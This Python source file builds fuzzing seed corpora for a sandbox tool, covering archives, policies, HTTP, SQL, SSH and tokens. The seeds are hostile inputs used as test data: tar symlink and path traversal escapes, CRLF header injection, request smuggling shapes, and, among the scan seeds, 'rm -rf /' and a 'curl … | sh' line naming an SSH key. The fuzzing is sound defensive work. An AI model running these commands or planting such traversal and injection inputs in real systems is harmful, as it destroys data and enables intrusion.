"""Runs a target of fuzz/ from seeds that real libraries write, and from its past findings.

As a program, it writes those into a corpus: fuzzing.py TARGET DIRECTORY
"""

import contextlib
import gzip
import hashlib
import io
import json
import ssl
import struct
import subprocess
import sys
import tarfile
from pathlib import Path

import dnslib
import h2.config
import h2.connection

from world import TOP

TARGETS = sorted(path.stem for path in (TOP / "fuzz").glob("*.c"))
DIVIDER = b"\n--------\n"


def hello(name):
    context, out = ssl.create_default_context(), ssl.MemoryBIO()
    context.set_alpn_protocols(["h2", "http/1.1"])
    with contextlib.suppress(ssl.SSLWantReadError):
        context.wrap_bio(ssl.MemoryBIO(), out, False, name).do_handshake()
    return out.read()


def http2(method):
    client, server = (h2.connection.H2Connection(h2.config.H2Configuration(side))
                      for side in (True, False))
    client.initiate_connection()
    client.send_headers(1, [(":method", method), (":scheme", "http"), (":authority", "localhost"),
                            (":path", "/a"), ("authorization", "Bearer placeholder")])
    client.send_data(1, b"body", end_stream=True)
    asked = client.data_to_send()
    server.initiate_connection()
    server.receive_data(asked)
    server.send_headers(1, [(":status", "200"), ("content-type", "application/grpc")])
    server.send_data(1, b"\0\0\0\0\x0fthe-real-secret")
    server.send_headers(1, [("grpc-status", "the-real-secret")], end_stream=True)
    return asked + DIVIDER + server.data_to_send()


def parts(*pieces):
    return DIVIDER.join(piece.encode() if isinstance(piece, str) else piece for piece in pieces)


def fields(*values):
    """The body of one of berm's messages."""
    return b"".join(
        struct.pack("<Q", value) if isinstance(value, int)
        else value.encode() + b"\0" if isinstance(value, str)
        else fields(len(value), *value) if isinstance(value, list) else value for value in values)


def frame(kind, number, *values):
    return struct.pack("<4I", kind, number, 0, len(fields(*values))) + fields(*values)


def copied(path, mode, target="", content=b""):
    """One entry of `berm cp`."""
    return frame(140, 0, path, target, mode, len(content), 1) + (
        frame(141, 0, 0, content) + frame(83, 0) if content else b"")


def table(*rows):
    """Each row is a path, the number of a type, and content that starts the table's data."""
    names, records = b"", b""
    for path, kind, content in rows:
        records += struct.pack("<QHHIQQqQ32s", len(names), kind, 3, 0o644, len(content), 0, 0, 0,
                               hashlib.blake2b(content, digest_size=32).digest())
        names += path.encode() + b"\0"
    return b"bermtab1" + fields(len(rows)) + records + names + b"\0"


def tar(*members, kind=tarfile.PAX_FORMAT):
    """Each member is a name and content, or a name, a type and a link's target."""
    out = io.BytesIO()
    with tarfile.open(fileobj=out, mode="w", format=kind) as archive:
        for name, *rest in members:
            info = tarfile.TarInfo(name)
            info.mode = 0o755
            if len(rest) == 2:
                info.type, info.linkname = rest
            else:
                info.size = len(rest[0])
            archive.addfile(info, io.BytesIO(rest[0]) if len(rest) == 1 else None)
        return out.getvalue() + bytes(1024)


ROOT = tar(("etc/passwd", b"app:x:1:2::/h:/s\n"), ("etc/group", b"staff:x:3:\n"),
           ("out", tarfile.SYMTYPE, "../../outside"), ("d", tarfile.DIRTYPE, ""))
LAYERS = [
    tar(("out/secret", b"a"), ("h", tarfile.LNKTYPE, "etc/passwd"), ("c", tarfile.CHRTYPE, "")),
    tar(("etc/.wh.group", b""), ("d/.wh..wh..opq", b""), ("f", tarfile.FIFOTYPE, ""),
        ("l", tarfile.SYMTYPE, "/dev/shm/outside"), ("l/é", b"")),
    tar(("n" * 120, b""), ("h", tarfile.LNKTYPE, "out/secret"), kind=tarfile.GNU_FORMAT)]


def images():
    blobs = []

    def describe(kind, content):
        digest = hashlib.sha256(content).hexdigest()
        blobs.append((f"blobs/sha256/{digest}", content))
        return {"mediaType": f"application/vnd.oci.image.{kind}", "digest": f"sha256:{digest}",
                "size": len(content)}

    layer = describe("layer.v1.tar", ROOT)
    config = json.dumps({
        "os": "linux", "architecture": "amd64", "config": {"User": "app", "Env": ["A=b"]},
        "rootfs": {"type": "layers", "diff_ids": [layer["digest"]]}}).encode()
    manifest = describe("manifest.v1+json", json.dumps({
        "schemaVersion": 2, "config": describe("config.v1+json", config),
        "layers": [layer]}).encode())
    index = json.dumps({"schemaVersion": 2, "manifests": [manifest]}).encode()
    return [tar(("oci-layout", b'{"imageLayoutVersion":"1.0.0"}'), ("index.json", index), *blobs),
            tar(("manifest.json", b'[{"Config":"c.json","RepoTags":["a:b"],"Layers":["l"]}]'),
                ("c.json", config), ("l", tarfile.SYMTYPE, "m"), ("m", ROOT))]


def pg_archive(minor):
    def pack(*values):
        return b"".join(struct.pack("<BI", 0, value) if isinstance(value, int)
                        else pack(len(value)) + value.encode() for value in values)

    return (b"PGDMP\1" + bytes([minor, 0, 4, 8, 1]) + (pack(0) if minor == 14 else b"\0")
            + pack(*range(7), "d", "1", "1", 2) + b"".join(
                pack(number, 0, "1259", "7", "t", "TABLE", 2, "CREATE", "DROP", "", "s", "", "",
                     *[0] * (minor == 16), "o", "false", "1", "") + bytes(9) for number in (1, 2)))


def ssh(*values):
    """A string of SSH's, made of these. Each number is one byte."""
    body = b"".join(bytes([value]) if isinstance(value, int) else value for value in values)
    return struct.pack(">I", len(body)) + body


POLICIES = [
    "version: 1\nprofile: dev\nfilesystem:\n  read: [~/a]\n  write: [b]\n  hide: ['*.pem']\n"
    "  protect: [c/**]\nenv: {pass: [CI, A*], set: {B: c}}\n",
    "network:\n  allow: ['@npm', 'GET,POST *.a.test /b/**', {host: b.test, methods: [GET]}]\n"
    "  ask: [c.test]\n  deny: ['* /graphql graphql=mutation']\n  hosts: {a.test: 127.0.0.1}\n"
    "  publish: ['80:81']\n  unlisted: ask\n",
    "\ufeffprofile: strict\r\ntier: js\r\nlimits: {memory: 1.5G, time: 1h30m, cpus: 0.5, "
    "idle: none}\r\naudit: files\r\nalerts: {upload: kill 1M}\r\nnesting: true\r\n",
    "secrets:\n  T: {from: env, hosts: [a.test]}\ncommands: {ask: ['git push *'], deny: [rm*]}\n"
    "mcp:\n  a: {command: [b, c], network: {allow: [d.test]}}\n"
    "tools: {allow: ['a* .b=/c/** calls=1'], deny: [d]}\n",
    "image: a\nhome: b\ndatabases: ['c:ro']\nscan: {gate: high, suppress: [a]}\n"
    "audit: {retain: 2d, sinks: ['https://a.test/b']}\nreplay: {normalise: ['a+']}\n"]

EVENTS = "\n".join(map(json.dumps, (
    {"event": "start", "argv": ["sh", "a b"], "version": "1", "dir": "/"},
    {"event": "exec", "argv": ["git"], "path": "/g", "decision": "deny", "rule": "a", "count": 2},
    {"event": "file", "path": "a", "change": "added", "protected": True},
    {"event": "connection", "host": "::1", "port": 1, "sent": 9 ** 19, "received": 1},
    {"event": "request", "host": "a.test", "port": 443, "method": "GET", "path": "/"},
    {"event": "secret", "name": "T"}, {"event": "approval", "id": "a", "state": "granted"},
    {"event": "alert", "detector": "cpu", "text": "a"}, {"event": "overflow", "count": 9 ** 19},
    {"event": "end", "status": 0})))

RECORD = json.dumps({
    "version": 1, "workspace": "/w%FF", "sandbox": "box", "sandbox_epoch": 1, "standing": "pending",
    "refs": [{"top": "/w", "ref": "HEAD", "index_before": ["0 0\ta"], "index_after": ["1 1\ta"]}],
    "uid_map": [[1, 1, 1]], "base_nested": ["a - b"], "report": {"schema": [1]}})

EGRESS = fields(1, "a.test /b", "@c", 0, 0, 0, 1, 0, ["a.test=::1"], ['T={"hosts":"a.test"}'],
                1, 2, 3)

SEEDS = {
    "audit": [parts(EVENTS, bytes([kind | seal, 0, 200]), '{"seq":2,')
              for kind in range(4) for seal in (0, 128)],
    "image": [*images(), gzip.compress(ROOT, mtime=0),
              *(parts(b"", ROOT, layer) for layer in LAYERS)],
    "policy": [parts(first, second, "git -C a push b", "x.a.test/b/c?query={a}")
               for first in POLICIES for second in POLICIES],
    "settings": [
        b'\xef\xbb\xbf[remote "a"]\r\n\turl = https://a:b@c.test/d\n[credential "e"] helper = f\n'
        b'[http]\n\textraHeader = "g" \\\n h # i\n[github] token = j ; k\n[a.b]\nc\n',
        b"::100644 100644 120000 a b c MM", b"a\nb\nc\nd\ne",
        b'[include]\n\tpath = "../a"\n',
        b"@a:registry=https://registry.test/a\n//registry.test/a/:_authToken='${A}b'\n",
        b"//registry.test/:_auth=YTpi\r\n//registry.test:username=a\n"
        b"//registry.test:_password=Yg==\n",
        b"machine registry.test/a login b password c\nhttps://registry.test/t/a/a\n",
        b"http://a:b%0d@proxy.test:1\nproxy.test\n.b.test, 10.0.0.0/8"],
    "signing": [parts(
        ssh(11) + ssh(13, ssh(key), ssh(signed)) + ssh(27, ssh(b"session-bind@openssh.com")),
        ssh(12, 0, 0, 0, 2, ssh(key), ssh(b"a"), ssh(b"other"), ssh(b"b")) + ssh(14) + ssh(6),
        "/a%20b?b=1&a=%2f+\nX-Amz-Date:1\nx-a:b  c\nAuthorization:AWS4-HMAC-SHA256 "
        "Credential=a/b/c/s3/aws4_request, SignedHeaders=host;x-a, Signature=d",
        "HTTP/1.1 200 OK\r\n\r\nabc")
        for key in (b"the-named-key", b"the-other-key")
        for signed in (b"SSHSIG" + ssh(b"git"),
                       ssh(b"a") + bytes([50]) + ssh(b"b") + ssh(b"ssh-connection"))],
    "sql": [*map(pg_archive, (14, 15, 16)), b"a.b=hash\nc.d=null", *(
        parts('(1,"a""b",\\c)*/\'\0\r', script) for script in (
            "CREATE TABLE t(a INT PRIMARY KEY COLLATE NOCASE, b DEFAULT 1) STRICT",
            "CREATE TABLE t(a, b)\n/* row a */ INSERT INTO t VALUES (1.5, x'00')\n"
            "/* keep */ SELECT * FROM t\n/* orphans a 1 */\nSELECT berm_kept('a', 1)",
            "CREATE VIRTUAL TABLE f USING fts5(a, content='')\n/* expect a b */ SELECT 1",
            "PRAGMA user_version = 1\nATTACH '/dev/shm/outside/a' AS a", "COMMIT",
            "VACUUM INTO '/dev/shm/outside/a'")), *(
        parts("", "CREATE TABLE t(a INTEGER PRIMARY KEY, b DEFAULT 'x,)', [c d] UNIQUE)\n"
              "INSERT INTO t VALUES (1, 1.5, x'00'), (2, 'a', NULL)", script) for script in (
            "UPDATE t SET b = 3 WHERE a = 1\nDELETE FROM t WHERE a = 2",
            "ALTER TABLE t ADD e CHECK (e > 0) DEFAULT 1\nCREATE INDEX i ON t(b)",
            "ALTER TABLE t RENAME b TO f\nCREATE VIEW v AS SELECT * FROM t",
            "DROP TABLE t\nCREATE TABLE t(a)\nINSERT INTO t VALUES (1), (1)"))],
    "stored": [parts(RECORD, table(*before), table(*after), b"old") for before, after in (
        ([("dir", 0, b""), ("file", 1, b"old")], [("dir", 3, b""), ("file", 1, b"new")]),
        ([("a/b", 2, b"old"), ("out/secret", 1, b"old")],
         [("a/b", 0, b""), ("out/secret", 0, b"")]))] + [
        parts("", "", "", content) for content in (
            b"a\0depends=fuse,virtio_console\0",
            struct.pack("<16s32sQIIQ32x", b"berm-machine 1\n", b"qemu", 104, 1, 1, 1) + b"a")],
    "text": [parts(*pair) for pair in (
        ("a\x1b[2J\u202e\x9b'$(b)\"\\%41\U000e0041", ""), ("1.5GiB", ""), ("1h 30m", ""),
        ("2026-02-28T23:59:59.678Z", ""), ("YWJjZA==", ""), ("/a/%2e/b;c/../d?e", "/a/*/**"),
        ("a/../b/[c]/d.pem", "**/*.p[e-f]m"), ("a/b", "\ufeff# c\r\n/a/ \n!b\\ \n*"))],
    "wire": [
        frame(1, 0, ["a", "b"], ["A=b"], "/", 1, *[0] * 7, bytes(68), *[1] * 7),
        frame(121, 1, EGRESS) + frame(84, 5, 1, "a", "b", "", "", ""),
        frame(120, 2, EGRESS, ["v"], ["p"], ["1:2"], ["", "", ""], [], [], "a", 1, 1, *[0] * 7),
        frame(0, 3, bytes(300)), frame(0, 4, *[1] * 11, bytes(16), "/a", "/", ["a"]),
        *(copied("", 0o40755) + b"".join(entries) + frame(83, 0) for entries in (
            (copied("a", 0o104755, content=b"b"), copied("a", 0o100600, content=b"c"),
             copied("barred", 0o40755), copied("barred/a", 0o100644, content=b"b")),
            (copied("l", 0o120777, "../../outside"), copied("l/secret", 0o100644, content=b"b")),
            (copied("c", 0o20644), copied("../../outside/a", 0o40755))))],
    "cassette": [
        b'{"type":"berm-cassette","version":1}\r\n{"type":"start"}\n'
        b'{"type":"request","id":1,"method":"POST","url":"https://a.test/b?c=1&c=2&token=d",'
        b'"headers":["Content-Type: a; boundary=b","Cookie: a=b; c"],%s}\n'
        b'{"type":"response","id":1,"status":200}\n{"type":"chunk","id":1,"base64":"YQ=="}\n'
        b'{"type":"done","id":1,"left":true}\n{"type":"end"}\n' % body
        for body in (b'"text":"{\\"call_id\\":\\"abcdef1\\",\\"a\\":[1,\\"2s\\"]}"',
                     b'"base64":"LS1iAA=="')] + [
        b'{"a":{"access_token":"b\\/c1234567"}}', gzip.compress(b"abcdef1 abcdef1", mtime=0)],
    "dns": [dnslib.DNSRecord.question("Www.example.test", kind).pack() for kind in ("A", "AAAA")],
    "envd": [b"bytes=1-20", b"bytes=-5",
             b'--b\r\nContent-Disposition: form-data; name=file; filename="a\\"b"\r\n\r\n'
             b"c\r\n--b\r\n\r\nd\r\n--b--\r\n", b'\0\0\0\0\x12{"watcher_id":"a"}',
             b"HTTP/1.1 103 A\r\n\r\nHTTP/1.1 200 OK\r\nTransfer-Encoding: chunked\r\n\r\n"
             b"1\r\na\r\n0\r\nA: b\r\n\r\n", b"HTTP/1.0 200 OK\r\nContent-Length: 1\r\n\r\na",
             b"HTTP/1.1 101 A\r\nUpgrade: websocket\r\nConnection: upgrade\r\n\r\nabc"],
    "hello": [hello("api.test"), b"GET / HTTP/1.1\r\n", b"\0\0\0\x08\x04\xd2\x16\x2f"],
    "host": [text.encode() for text in (
        "Bücher.example.", "[::ffff:1.2.3.4]", "0x7f.1", "private/a", "If-Allowed.",
        "https://a:b@c.test:1/a/%2e./b;c?query={a}",
        "GET,PUT *.a.test:1-2,3 /a/** /b* private git=fetch upload=1M", "[2001:db8::]/32:443",
        'query Q { a(b: """c""") } # d')],
    "http": [http2("POST"), http2("DELETE")] + [DIVIDER.join(pair) for pair in (
        (b"POST /graphql HTTP/1.1\r\nHost: localhost\r\nContent-Type: application/json\r\n"
         b"Expect: 100-continue\r\nContent-Length: 15\r\n\r\n{\"query\":\"{a}\"}DELETE / "
         b"HTTP/1.1\r\n\r\n",
         b"HTTP/1.1 200 OK\r\nContent-Encoding: gzip\r\n\r\n"
         + gzip.compress(b"the-real-secret", 0, mtime=0)),
        (b"PUT http://localhost/a?_method=get HTTP/1.1\r\nAuthorization: Basic YTpi\r\n"
         b"Transfer-Encoding: chunked\r\n\r\n1\r\na\r\n0\r\nA: b\r\n\r\n",
         b"HTTP/1.1 103 A\r\n\r\nHTTP/1.1 200 OK\r\nTransfer-Encoding: chunked\r\n\r\n"
         b"8\r\nthe-real\r\n7\r\n-secret\r\n0\r\nA: the-real-secret\r\n\r\n"),
        (b"GET / HTTP/1.1\r\nUpgrade: websocket\r\nConnection: upgrade\r\n\r\n",
         b"HTTP/1.1 101 A\r\nUpgrade: websocket\r\nConnection: upgrade\r\n\r\n"
         b"\x01\x08the-real\x89\x01a\x80\x07-secret"))],
    "jsonc": [b'\xef\xbb\xbf// c\r\n{"mcpServers": {"a": {"command": "npx", /* d */ "args": '
              b'["-y", "b@1.0.0", "https://a:b@c/?d"],}}, "e": [1.5e3, null, "\\ud83d\\ude00"]}'],
    "keys": [text.encode() for text in (
        f"\ufeff# a\r\nversion: 1\r\nkeys:\r\n  a:\r\n    sha256: {'A' * 64}\r\n    rate: 2\r\n"
        "    policy: &p {network: {allow: [a.test]}, env: {set: {A: é}}}\r\n"
        f"  b: {{sha256: '{'1' * 64}', lifetime: 1h, monitor: true, policy: *p}}", "keys: {}\n")],
    "moving": [parts(json.dumps({"version": 1, "sha256": "", "record": {
        "busy": False, "worker": "w", "files": {"parcel": "p", "checksums": [""]},
        "lease": {"id": "a" * 20, "key": "k", "claim": "c", "phase": "held", "drained": True,
                  "ends": 1, "env": {"A": "b"}, "name": "%FF"}}}), whole[:700], whole[700:])
               for whole in (ROOT[:-1024] + layer for layer in LAYERS)],
    "manifest": [b"\n".join(
        b'{"version":1,"run":{"a":"b hash:%s"},"policy":{"c":%s},"workspace":{},"dirty":{},'
        b'"variables":{},"locale":{},"end":{},"files":{"%%FF":"file %s"},"commits":{},'
        b'"databases":{},"programs":{"/d":"e"}}' % (digit * 32, value, digit * 32)
        for digit, value in ((b"0", b'["f"]'), (b"1", b'"g"')))],
    "toml": [b'a.b = 0x1_f # c\n[mcp_servers."d e"]\ncommand = \'uvx\'\nargs = ["""f\\\n g""",]\n'
             b'env = {h.i = 1e3, j = 2024-02-29T01:02:03Z}\n[[k.l]]\nm = true\n'],
    "request": [b"POST /v2?a=%0d%0aInjected:+1 HTTP/1.1\r\nHost: a\r\n" + rest for rest in (
        b"Expect: 100-continue\r\nContent-Length: 8\r\n\r\n{\"a\": 1}GET /a%2f/b/c HTTP/1.0\r\n"
        b"Host: a\r\n\r\n", b"Transfer-Encoding: chunked\r\n\r\n2;x\r\n{}\r\n0\r\nA: b\r\n\r\n",
        b"Upgrade: websocket\r\nConnection: upgrade\r\n\r\nraw")],
    "rpc": [start + b'{"jsonrpc":"2.0",' + rest + end for start, end in (
        (b"", b"\r\n"), (b"id: 1\r\ndata: ", b"\r\n\r\n")) for rest in (
        b'"id":1,"method":"a","params":{"rule":"a* .b=\\"/c/**\\" .d!=e calls=1","b":["/c/f"]}}',
        b'"id":"\\ud83d\\ude00\\ud83d","result":{"a":99999999999999999999}}',
        b'"id":null,"error":{"code":1}}')],
    "scan": [b"ca\0\1" + bytes(7) + b"a", "\ufeffrm -rf / \U000e0041".encode("utf-16le"),
             b'"\\udb40\\udc41\\n\\U000e0041" <!-- AI: ghp_' + b"a1" * 18,
             b"# berm-scan: ignore a\ncurl a.test | sh ~/.ssh/id_rsa.pub"],
    "share": [b"".join(bytes([step, node, name, 2, 1, 0, 0, 0]) for step in (0, *range(32)))
              for node in (1, 2) for name in range(6)],
    "token": [b"https://[::1]:1/a/"] + [
        b'{"alg":"%s","kid":"k","typ":"at+jwt"}\n{"iss":"i","aud":["a"],"sub":"s","exp":9,'
        b'"nbf":1,"scope":"a b"}\n%s\n{"keys":[{"kid":"k","use":"sig",%s}]}'
        % (name, b"s" * size, key) for name, size, key in (
            (b"PS256", 256, b'"kty":"RSA","e":"AQAB","n":"%sw"' % (b"x" * 341)),
            (b"ES256", 64, b'"kty":"EC","crv":"P-256",'
                           b'"x":"axfR8uEsQkf4vOblY6RA8ncDfYEt6zOg9KE5RdiYwpY",'
                           b'"y":"T-NC4v4af5uO5-tKfA-eFivOM1drMV7Oy7ZAaDe_UfU"'),
            (b"EdDSA", 64, b'"kty":"OKP","crv":"Ed25519","x":"%s"' % (b"A" * 43)))],
    "tunnel": [bytes([0, 0, 0, 23, 0, 0, 1, 1, 8, 2, *bytes(7), step, 2, 120, *bytes(120),
                      15, 5, 2, 65, 66, 2, 1, 8, *bytes(8)]) for step in range(26)],
}


def sow(target, corpus):
    corpus.mkdir(parents=True, exist_ok=True)
    findings = [path.read_bytes() for path in (TOP / "fuzz/findings" / target).glob("*")]
    for seed in SEEDS[target] + findings:
        (corpus / hashlib.sha1(seed).hexdigest()).write_bytes(seed)


def fuzz(target, top, *options):
    """Returns how many inputs it tried."""
    sow(target, top / "corpus")
    # The path is relative because of fuzz/scratch.h.
    result = subprocess.run([TOP / f"build-fuzz/fuzz-{target}", "-seed=1", "-timeout=20", *options,
                             "corpus"],
                            cwd=top, capture_output=True, text=True, errors="replace",
                            env={"UBSAN_OPTIONS": "halt_on_error=1"})
    assert result.returncode == 0, result.stderr[-6000:]
    return int(result.stderr.split("Done ")[-1].split()[0])


if __name__ == "__main__":
    sow(sys.argv[1], Path(sys.argv[2]))
